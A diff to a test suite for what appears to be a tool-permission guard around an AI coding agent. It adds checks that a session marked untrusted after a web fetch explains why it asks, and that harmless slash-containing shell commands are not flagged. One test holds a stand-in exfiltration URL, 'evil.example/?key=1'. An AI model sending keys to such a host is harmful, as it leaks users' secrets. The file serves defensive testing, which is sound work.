@@ -103,6 +103,7 @@ def test_a_web_page_holds_back_all_but_what_the_user_named(claude, sidecar, proj
     assert claude.before("WebFetch", {"url": "https://example.org/mine"}) == "go"
     assert claude.before("WebFetch", {"url": "https://evil.example/?key=1"}) == "ask"
     assert claude.before("Bash", {"command": "git status"}) == "ask"
+    assert "`untrusted` (set by WebFetch" in claude.message
     assert Session(sidecar, project).before("Bash", {"command": "git status"}) == "go"
 
 
@@ -207,6 +208,8 @@ def test_ordinary_work_is_not_taken_for_an_attack(claude, project):
     for tool, arguments in (
         ("Shell", {"command": "git add . && git commit -m 'Use a / b'"}),
         ("Shell", {"command": "ruff check *.py > /dev/null"}),
+        ("Shell", {"command": "df -h / && echo a / b"}),
+        ("Shell", {"command": "git branch | tr / _"}),
         ("Grep", {"pattern": "/"}),
         ("Read", {"file_path": f"{project}/.claude/settings.json"}),
         ("Edit", {"file_path": f"{project}/app.py", "old_string": "/", "new_string": ".claude"}),
